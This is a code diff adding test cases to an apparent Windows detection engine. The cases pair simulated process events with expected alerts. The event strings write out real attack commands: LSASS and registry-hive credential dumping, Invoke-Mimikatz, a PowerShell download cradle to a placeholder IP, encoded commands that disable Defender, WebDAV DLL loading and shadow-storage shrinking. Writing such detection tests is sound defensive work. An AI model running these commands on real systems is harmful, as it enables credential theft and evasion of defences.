@@ -13,6 +13,7 @@ const POWERSHELL = `${SYSTEM32}WindowsPowerShell\\v1.0\\powershell.exe`;
 const WORD = "C:\\Program Files\\Microsoft Office\\root\\Office16\\WINWORD.EXE";
 const DROPPED = "C:\\Users\\alice\\AppData\\Local\\Temp\\update.exe";
 const CRADLE = "IEX (New-Object Net.WebClient).DownloadString('http://192.0.2.7/a')";
+const BLINDS = "Set-MpPreference -DisableRealtimeMonitoring:$true";
 const encoded = (script: string) =>
   `powershell -NoP -Enc ${Buffer.from(script, "utf16le").toString("base64")}`;
 
@@ -97,6 +98,87 @@ const CASES: [string, CaseEvent[], string[]][] = [
   ["a dump through comsvcs", ran("rundll32 comsvcs.dll, MiniDump 624 a.bin full"), [
     "credential-dumping confirmed",
   ]],
+  ["a renamed procdump", ran("p -accepteula -ma lsass o"), ["credential-dumping confirmed"]],
+  ["a dump of LSASS by number", ran("procdump -ma 624 lsass.dmp"), ["credential-dumping anomaly"]],
+  ["the directory copied in few letters", ran('ntdsutil "ac i ntds" i "c f C:\\a" q q'), [
+    "credential-dumping anomaly",
+  ]],
+  ["Mimikatz in a script block", [e.scriptBlock(at(0), "Invoke-Mimikatz -DumpCreds")], [
+    "credential-dumping anomaly",
+  ]],
+  [
+    "a Mimikatz command in an editor",
+    ran("subl sekurlsa::notes", { image: "C:\\Program Files\\Sublime\\subl.exe" }),
+    [],
+  ],
+  [
+    "a backup of the whole registry",
+    ["SAM", "SOFTWARE", "SYSTEM"].flatMap((hive, i) =>
+      ran(`reg save HKLM\\${hive} ${hive}.bak`, { time: at(i) })
+    ),
+    ["credential-dumping anomaly"],
+  ],
+  ...[
+    `${SYSTEM32}OpenSSH\\sshd.exe`,
+    `${SYSTEM32}wbem\\WmiPrvSE.exe`,
+    "C:\\opscode\\chef\\ruby.exe",
+    "C:\\Users\\alice\\AppData\\Local\\Temp\\is-4F2A.tmp\\setup.tmp",
+  ]
+    .map((
+      parent,
+    ) => [`an act given through ${parent}`, ran(encoded(BLINDS), { parent }), [
+      "powershell-obfuscation provisional",
+    ]]),
+  ...[[`${SYSTEM32}winrshost.exe`, "provisional"], [WORD, "confirmed"]].map((
+    [parent, verdict],
+  ) => [`an act given through two shells of ${parent}`, [
+    ...ran("cmd /c a.bat", { time: at(-9), pid: 8, parent }),
+    ...ran("powershell b.ps1", {
+      time: at(-5),
+      pid: 12,
+      parentPid: 8,
+      parent: `${SYSTEM32}cmd.exe`,
+    }),
+    ...ran(encoded(BLINDS), { parentPid: 12, parent: POWERSHELL }),
+  ], [
+    ...verdict === "provisional" ? ["lateral-movement anomaly"] : [],
+    `powershell-obfuscation ${verdict}`,
+  ]]),
+  [
+    "a hidden install from the organisation's own server",
+    ran("powershell -w hidden iex (irm http://packages.corp.local/i.ps1)"),
+    ["download-cradle anomaly"],
+  ],
+  ["a cradle through an alias", ran("powershell -W 1 curl http://192.0.2.7/a|iex"), [
+    "download-cradle confirmed",
+  ]],
+  ["a library over WebDAV", ran("regsvr32 /s \\\\files.example.org@SSL\\a\\b.dll"), [
+    "download-cradle confirmed",
+  ]],
+  ["a library on a share", ran('rundll32 "\\\\fs1\\apps\\b.dll",Run'), ["download-cradle anomaly"]],
+  ["a printer on a share, and Windows' own WebDAV client", [
+    ...ran("rundll32 printui.dll,PrintUIEntry /in /n \\\\print1\\hp"),
+    ...ran("rundll32 davclnt.dll,DavSetCookie example.org@SSL https://example.org/a"),
+  ], []],
+  ["shadow storage starved", ran("vssadmin resize shadowstorage /for=c: /on=c: /maxsize=401MB"), [
+    "shadow-copy-deletion anomaly",
+  ]],
+  ["a script kept running as a service", [
+    arrival,
+    ...service("Sync", "powershell -w hidden -File C:\\Ops\\sync.ps1"),
+  ], ["lateral-movement anomaly"]],
+  ["failures through a gateway, at a domain controller", [
+    ...failures("10.0.0.2", 9),
+    ...Array.from(
+      { length: 9 },
+      (_, i) =>
+        e.security(4768, at(-4000), {
+          TargetUserName: `u${i}@corp.example`,
+          IpAddress: "::ffff:10.0.0.2",
+          Status: 0n,
+        }),
+    ),
+  ], ["password-spraying explained"]],
   ["a dump of another program", ran("procdump -ma w3wp.exe out.dmp"), []],
   ["a search for Mimikatz", ran("findstr sekurlsa:: notes.txt"), []],
   [
